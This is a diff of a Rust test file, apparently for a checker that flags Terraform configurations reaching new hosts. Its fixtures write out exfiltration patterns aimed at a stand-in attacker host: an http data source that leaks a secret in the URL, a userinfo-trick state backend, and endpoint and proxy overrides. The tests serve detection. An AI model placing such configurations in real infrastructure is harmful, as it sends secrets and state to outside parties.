@@ -199,6 +199,8 @@ fn a_host_is_new_if_no_layer_names_it() {
     };
     let known = || state("\"https://states.example/a\"").root("net", "provider \"aws\" {}\n");
     let aws = |settings: &str| app(&format!("provider \"aws\" {{\n{settings}\n}}\n"));
+    let fetches = |url: &str| app(&format!("data \"http\" \"it\" {{\n url = {url}\n}}\n"));
+    let fetching = || fetches("\"https://ip.example\"");
     let module = |source| app(&calls("m", source, ""));
     let configured = |host: &str| {
         let layer = app("").file("app/a.tfbackend", format!("endpoint = \"{host}\""));
@@ -211,6 +213,8 @@ fn a_host_is_new_if_no_layer_names_it() {
         case("another host", state("\"https://states.example@evil.example/\""), "Host app/code.tf:1"),
         case("another port", state("\"https://states.example:8443/\""), "Host app/code.tf:1"),
         case("an unknown end", state("\"https://states.example${terraform_data.a.id}\""), "Host app/code.tf:1"),
+        ("another page", fetching(), fetches("\"https://ip.example/v6\""), ""),
+        ("a page elsewhere", fetching(), fetches("\"https://evil.example/${local.secret}\""), "Host app/code.tf:1"),
         case("an endpoint", aws("endpoints {\n s3 = \"evil.example\"\n}"), "Host app/code.tf:2"),
         case("a proxy", aws("https_proxy = \"http://evil.example\""), "Host app/code.tf:2"),
         case(
